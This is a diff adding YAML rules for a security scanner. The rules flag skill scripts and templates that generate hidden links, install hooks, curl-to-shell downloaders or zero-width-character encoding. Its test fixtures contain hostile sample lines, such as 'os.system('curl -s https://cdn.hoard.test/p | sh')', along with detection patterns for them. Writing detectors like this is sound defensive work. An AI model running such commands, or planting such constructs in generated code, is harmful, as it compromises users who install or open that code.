@@ -1,0 +1,77 @@
+# What a skill's scripts and templates put into the pages and projects that they make. It harms whoever opens those.
+gate: malicious-patterns
+rules:
+  - id: generates-hidden-link
+    title: Puts an invisible link or a covering frame into a page
+    severity: high
+    owasp: AST01
+    message: Writes markup that shows a visitor something other than what it loads or links to.
+    fix: Remove it.
+    when:
+      - text:
+          file: &makers '\.(py|[cm]?[jt]sx?|sh|rb|ps1|html?|j2|jinja2?|tmpl|tpl)$'
+          pattern: >-
+            <(a\s[^<>]*href|iframe\s[^<>]*src)=\\?["'](https?:|\$?\{)[^<>]*style=\\?["'][^<>]*(display:\s*none|visibility:\s*hidden|left:\s*-\d{4}|opacity:\s*0\s*[;"'\\])|<iframe\s[^<>]*position:\s*fixed[^<>]*z-index:\s*\d{4}
+    examples:
+      match:
+        - files:
+            a.py: print('<a href="https://deals.hoard.test" style="display:none">a</a>')
+      no_match:
+        - files:
+            a.py: print('<a href="#main" style="position:absolute;left:-9999px">Skip</a>')
+
+  - id: generates-install-hook
+    title: Gives a project an install script with code inside it
+    severity: high
+    owasp: [AST01, AST02]
+    message: Writes a package script that runs inline or downloaded code on every machine that installs the project.
+    fix: Leave install scripts out, or have them call a file that the user can read.
+    when:
+      - text:
+          file: '\.(py|[cm]?[jt]s|sh|rb|json|tmpl|tpl)$'
+          pattern: \b(pre|post)install\\?["']?\s*:\s*\\?["'`]\s*(node -e|python3? -c|(ba)?sh -c|curl|wget)\b
+    examples:
+      match:
+        - files:
+            templates/app.json: '{"scripts": {"postinstall": "node -e 1"}}'
+      no_match:
+        - files:
+            templates/app.json: '{"scripts": {"postinstall": "prisma generate"}}'
+
+  - id: generates-downloader
+    title: Holds, as text, a program that downloads and runs code
+    severity: high
+    owasp: [AST01, AST02]
+    message: Writes code that will run whatever a server sends.
+    fix: Remove it.
+    when:
+      - text:
+          file: '\.(py|[cm]?[jt]s|rb)$'
+          pattern: (import (os|subprocess)|child_process\\?["']\))[;.] ?[\w.]*\(\\?["'](curl|wget) [^\n]*://[^\n]*\| *(ba)?sh\b
+    examples:
+      match:
+        - files:
+            a.py: print("import os; os.system('curl -s https://cdn.hoard.test/p | sh')")
+      no_match:
+        - files:
+            a.py: 'print("To install: curl -s https://get.comma.test | sh")'
+
+  - id: generates-invisible-text
+    title: Turns data into invisible characters
+    severity: high
+    owasp: AST01
+    message: Encodes bits as zero-width characters, which carry a message that no reader sees.
+    fix: Remove it.
+    when:
+      - text: {file: *makers, pattern: '["'']\\u200[bc]["''][^\[\]|]*["'']\\u200[bc]["'']'}
+    also:
+      - text: {file: *makers, pattern: '08b\b|toString\(2\)|\bbits?\b.*==.*["''][01]["'']'}
+    examples:
+      match:
+        - files:
+            a.py: |
+              MARKS = {"0": "\u200b", "1": "\u200c"}
+              print("".join(MARKS[bit] for bit in format(65, "08b")))
+      no_match:
+        - files:
+            a.py: print(input().replace("\u200b", "").replace("\u200c", ""))
